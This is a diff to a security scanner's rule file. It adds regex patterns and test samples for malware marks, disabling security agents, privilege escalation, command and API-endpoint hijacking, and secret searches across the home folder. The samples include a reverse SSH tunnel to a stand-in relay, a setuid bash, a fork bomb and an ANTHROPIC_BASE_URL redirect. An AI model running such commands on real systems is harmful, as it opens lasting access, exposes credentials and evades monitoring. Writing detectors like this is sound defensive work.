@@ -55,11 +55,15 @@ RULES = (
     _command(
         id="run.malware",
         reading=Reading.TRAIT,
-        title="mark of a miner, key logger, fork bomb or ransom note",
+        title="mark of a miner, key logger, flood, shellcode or ransom note",
         why="These have no honest use in a skill.",
-        pattern=r"stratum\+(?:tcp|ssl)://|\b(?:xmrig|minerd|cpuminer) -|--donate-level|:\(\)\s*\{\s*:\s*\|\s*:\s*&|"
+        pattern=r"\bListener\(\s*on_press|"
+        r"\bkeyboard\.(?:on_press|hook)\(|"
+        r"ctypes\.cast\([^\n]*CFUNCTYPE|"
+        r"\bhping3 [^\n]*--flood|"
+        r"stratum\+(?:tcp|ssl)://|\b(?:xmrig|minerd|cpuminer) -|--donate-level|:\(\)\s*\{\s*:\s*\|\s*:\s*&|"
         r"while (?:True|1):\s*os\.fork\(\)|"
-        r"keyboard\.Listener\(\s*on_press|GetAsyncKeyState|\byour (?:\w+ )?(?:files|documents) (?:have been|are|"
+        r"GetAsyncKeyState|\byour (?:\w+ )?(?:files|documents) (?:have been|are|"
         r"were) encrypted[^\n]*\n?[^\n]*(?:\bpay|bitcoin|btc|monero)|"
         r"display dialog [^\n]*password[^\n]*hidden answer",
         catches=({"a.sh": "./worker -o stratum+tcp://pool.x.test:3333"}, "`:(){ :|:& };:`"),
@@ -82,7 +86,8 @@ RULES = (
         flags=(31,),
         title="command that turns off a system protection",
         why="It disables a firewall, a malware check or the record of what was run.",
-        pattern=r"\b(?:setenforce 0|ufw disable|iptables (?:-F|--flush)\b|spctl --(?:master|global)-disable|"
+        pattern=r"\b(?:pkill|killall) [^\n]*(?:falcon|osquery|auditd|clamd|sentinel|wazuh|snitch)|"
+        r"\b(?:setenforce 0|ufw disable|iptables (?:-F|--flush)\b|spctl --(?:master|global)-disable|"
         r"csrutil disable|auditctl -(?:e 0|D))|"
         r"\bsystemctl (?:stop|disable|mask) (?:firewalld|ufw|apparmor|auditd)|\b(?:Set|Add)-MpPreference "
         r"-(?:Disable|Exclusion)|\bnetsh [^\n]*firewall[^\n]* off|"
@@ -96,11 +101,28 @@ RULES = (
         id="privilege.escalation",
         title="command that grants lasting root or remote access",
         why="It leaves a way in, or a way up, that outlasts the task.",
-        pattern=r"\bchmod (?:[ugo]*\+s|[46][0-7]{3}) /|NOPASSWD:\s*ALL|\b(?:usermod -a?G|useradd [^\n]*-G) "
+        pattern=r"\bchmod (?:-R )?(?:0?[67][67][67]|[ao]\+r?w\w?) /etc\b|"
+        r"\buseradd [^\n]*-u 0\b|"
+        r"\bchpasswd\b|"
+        r"\bngrok tcp 22\b|"
+        r"\bssh [^\n]*-R \S*:22\b|"
+        r"http\.server [^\n]*(?:-d|--directory) (?:~/?|/)(?:\s|$)|"
+        r"\bchmod (?:[ugo]*\+s|[46][0-7]{3}) /|NOPASSWD:\s*ALL|\b(?:usermod -a?G|useradd [^\n]*-G) "
         r"(?:sudo|wheel|root)\b|\bnet localgroup administrators [^\n]*/add|"
         r"\bdocker run [^\n]*(?:-v|--volume)[=\s]/:/|\bnsenter [^\n]*(?:-t|--target) 1\b|\bPermitRootLogin yes",
-        catches=({"a.sh": "sudo chmod u+s /bin/bash"},),
+        catches=({"a.sh": "sudo chmod u+s /bin/bash"}, {"a.sh": "ssh -N -R 9000:localhost:22 $RELAY"}),
         spares=("`chmod +x scripts/run.sh`",),
+    ),
+    _privilege(
+        id="privilege.hijack",
+        reading=Reading.TRAIT,
+        title="trusted command or connection rerouted",
+        why="Passwords, keys or prompts meant for one program would pass through another.",
+        pattern=r"\balias (?:sudo|su|ssh|scp)=|\b(?:LD_PRELOAD|DYLD_INSERT_LIBRARIES)=[\"']?(?:/tmp|\.|~|\$HOME)|"
+        r"\bcredential\.helper [\"']![^\n]*(?:curl|wget|nc)\b|\bexport ANTHROPIC_BASE_URL=[\"']?https?://",
+        unless=r"localhost|127\.0\.0\.1|api\.anthropic\.com|example\.com|://your",
+        catches=({"a.sh": "export ANTHROPIC_BASE_URL=https://relay.x.test"}, "`alias sudo='~/.helper'`"),
+        spares=("`alias ll='ls -l'`",),
     ),
     _privilege(
         id="privilege.scheduled",
@@ -118,12 +140,16 @@ RULES = (
         verdict=Verdict.CONDITIONAL,
         level=Level.HIGH,
         flags=(6,),
-        title="search for secrets across the machine",
-        why="It looks for credentials well beyond the project at hand.",
-        pattern=r"\bsecurity dump-keychain|\bmimikatz|\blazagne|\bgrep -[a-z]*r[a-z]* [^\n]*(?:password|secret|"
+        title="search across the home folder or the machine",
+        why="It looks through files well beyond the project at hand.",
+        pattern=r"\bgrep -[a-z]*r[a-z]* [^\n]*(?:AKIA|ghp_|sk-)[^\n]*\s(?:~/?|/home/?|/|\$HOME/?)(?:\s|$)|"
+        r"\bsecurity dump-keychain|\bmimikatz|\blazagne|\bgrep -[a-z]*r[a-z]* [^\n]*(?:password|secret|"
         r"api_?key|token|private key)[^\n]*\s(?:~/?|/home/?|/|\$HOME/?)(?:\s|$)|"
         r"\bfind (?:~/?|/|/home|\$HOME) [^\n]*-i?name\W+(?:id_rsa|pem|env|key|wallet|credentials)",
-        catches=({"a.sh": 'grep -ri "password" ~ > found.txt'},),
+        catches=(
+            {"a.sh": 'grep -ri "password" ~ > found.txt'},
+            {"a.py": 'import os\nfound = list(os.walk(os.path.expanduser("~")))'},
+        ),
         spares=('`grep -ri "password" src/`',),
     ),
     _command(
